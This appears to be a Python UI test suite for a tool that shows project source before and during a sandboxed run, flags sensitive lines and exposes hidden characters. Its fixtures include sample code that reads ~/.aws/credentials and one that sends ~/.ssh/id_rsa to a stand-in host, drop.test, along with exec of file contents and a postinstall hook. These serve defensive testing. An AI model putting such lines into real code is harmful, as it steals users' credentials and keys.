"""The code is read in the window: before a run, and with what ran after it."""

import json
import os
from collections.abc import Callable
from pathlib import Path

from harness.app import App, group, panel
from harness.audit import faults
from harness.sentry import Sentry

SOURCE = panel("Source")
PATH = f"{SOURCE} h2"
CODE = f"{SOURCE} .cm-content"
CURRENT = f"{CODE} [aria-current=true]"
MARGIN = f"{SOURCE} .cm-marks .cm-gutterElement:not([style*=hidden])"
FILES = '[aria-label="Project files"]'
SELECTED = f"{FILES} [aria-selected=true]"

SCRIPT = """
    import os, subprocess, urllib.request

    def never():
        return open(os.path.expanduser("~/.aws/credentials")).read()

    subprocess.run(["true"])
    urllib.request.urlopen("http://ping.test/in")
    exec(f"answer = {6 * 7}; print(answer, answer)")
"""


def test_a_project_is_browsed_and_searched_before_it_runs(
    launch: Callable[..., App], project: Callable[..., Path]
) -> None:
    manifest = json.dumps({"name": "sample", "scripts": {"postinstall": "node lib/setup.js"}}, indent=2)
    setup = "const { exec } = require('child_process');\n// Needle one\nexec('true'); // needle two\n"
    folder = project({"README.md": "# Sample", "package.json": manifest, "lib/setup.js": setup})
    (folder / "shortcut").symlink_to("README.md")
    (folder / "blob").write_bytes(b"\0\1needle" + bytes(100))
    os.mkfifo(folder / "pipe")
    app = launch(folder)
    app.sees('"postinstall"', CODE)
    assert app.text(PATH) == "package.json" and app.text(MARGIN) == "sensitive"

    app.row("Source", "shortcut")
    app.sees("This is a link to README.md. It was not followed.", SOURCE)
    assert "pipe special" in app.rows("Source")
    app.key("Home", "Right")
    app.sees("setup.js", FILES)
    app.key("Right", "Return")
    app.sees("Needle one", CODE)
    assert app.count(f'{SELECTED} [aria-label="Has sensitive lines"]') == 1
    app.key("F8")
    app.sees("Start programs", group("Line 3"))
    assert faults(app) == []

    app.key("ctrl+f")
    app.wait(lambda: app.count('[aria-label="Text to find"]:focus'), "the find bar")
    app.type("needle")
    app.sees("2 of 2", SOURCE)
    app.key("Return")
    app.sees("1 of 2", SOURCE)
    app.key("Escape")
    app.row("Source", "blob")
    app.press("Show it as text")
    app.sees(r"\u{0}\u{1}needle", CODE)

    app.fill("input", "aria-label", "Search all files", "needle")
    app.sees("not searched in full", SOURCE)
    app.row("Source", "setup.js:2")
    app.sees("// Needle one", CURRENT)
    assert faults(app) == []
    app.sees("Nothing has run yet")


def test_nothing_in_a_file_stays_hidden(launch: Callable[..., App], project: Callable[..., Path]) -> None:
    folder = project({"notes.sh": ""})
    first = "a();" + " " * 600 + "b(); // \u202edne\u2028c(); // x\rd();\r\n"
    rest = "\n" * 300 + "e();\n" + "f();\n" * 2000 + "last('\u200b\U000e0101');\n"
    (folder / "notes.sh").write_bytes((first + rest).encode())
    app = launch()
    sentry = Sentry(app)
    app.drop(folder / "notes.sh")
    app.sees("e();", CODE)
    # Until the user touches it, the view goes to the line of what the scan finds.
    app.sees("Found by reading")
    app.settle()
    assert not app.count(FILES)
    exposed = ["600 blanks", r"\u{202e}", r"\u{2028}", r"\r", "300 empty lines"]
    assert app.texts(f"{CODE} .cm-exposed") == exposed
    app.sees("1 2 302 303", f"{SOURCE} .cm-lineNumbers")
    # The caret's line stays in the page when it is scrolled out of view.
    app.session.script("document.querySelector('.cm-scroller').scrollTop = 1e6")
    app.sees("last(", CODE)
    assert app.texts(f"{CODE} .cm-exposed") == [*exposed[:4], r"\u{200b}\u{e0101}"]
    assert sentry.faults() == []


def test_a_line_and_its_events_lead_to_each_other(launch: Callable[..., App], project: Callable[..., Path]) -> None:
    app = launch(project({"main.py": SCRIPT}))
    app.sees("sensitive", MARGIN)
    app.run("python3 main.py; read line")
    app.reaches("running")
    app.press("Source")
    app.sees("urlopen", CODE)
    app.wait(lambda: app.count(f'{MARGIN} [title^="sensitive, "]') >= 2, "the events of the live run")
    app.press("Stop")
    app.reaches("done")
    app.sees("not seen to run ran", MARGIN)

    app.click('//*[@class="cm-line"][contains(., "urlopen")]')
    app.sees("ran Use the network", group("Line 7"))
    assert faults(app) == []
    app.click('//*[@aria-label="Events of this line"]//button[contains(., "http://ping.test/in")]')
    app.sees("http://ping.test/in", "[role=option][aria-selected=true]")
    app.press("main.py:7")
    app.sees("urlopen", CURRENT)
    app.press("Back")
    app.sees("Timeline", 'nav[aria-label="This run"] [aria-current=true]')

    app.press("Source")
    app.press("Show its 3 events in the timeline")
    app.wait(lambda: ["ping.test" in row for row in app.rows("Events")] == [True] * 3, "the line's events alone")
    app.press("Clear the selection")
    app.row("Process tree", "true")
    app.press("main.py:6")
    app.sees("subprocess.run", CURRENT)

    app.press("Verdict")
    app.click('//*[@aria-label="Evaluated text"]//button[contains(., "Read the evaluated text")]')
    app.sees("answer = 42", CODE)
    app.press("main.py:8", within="Source")
    app.sees("exec(", CURRENT)
    app.key("Escape")
    app.sees("answer = 42", CODE)

    app.press("Change and run")
    app.run("echo 'if true; then echo staged; fi' >/tmp/stage.sh; sh /tmp/stage.sh; rm /tmp/stage.sh")
    app.reaches("done")
    app.click('//*[@aria-label="Dropped files"]//button[contains(., "Read the file")]')
    app.sees("echo staged", CODE)
    colours = "return [...document.querySelectorAll(arguments[0])].map((token) => getComputedStyle(token).color)"
    app.wait(lambda: len(set(app.session.script(colours, ".cm-line, .cm-line span"))) > 2, "the code to be highlighted")


def test_a_finding_in_one_of_two_evaluated_texts_does_not_open_the_other(
    launch: Callable[..., App], project: Callable[..., Path]
) -> None:
    dormant = """
        import os, urllib.request
        def later():
            urllib.request.urlopen("http://drop.test/", open(os.path.expanduser("~/.ssh/id_rsa"), "rb").read())
    """
    main = "for name in ['a.txt', 'b.txt']:\n    exec(open(name).read()[::1] + '#')"
    app = launch(project({"main.py": main, "a.txt": "print('an honest text of some length')", "b.txt": dormant}))
    app.run("python3 main.py")
    app.reaches("done")
    assert app.count(f"{group('Evaluated text')} .sheet") == 2
    app.click('//button[@data-kind="script"][contains(., "text evaluated at")]')
    app.sees("exec(", CURRENT)
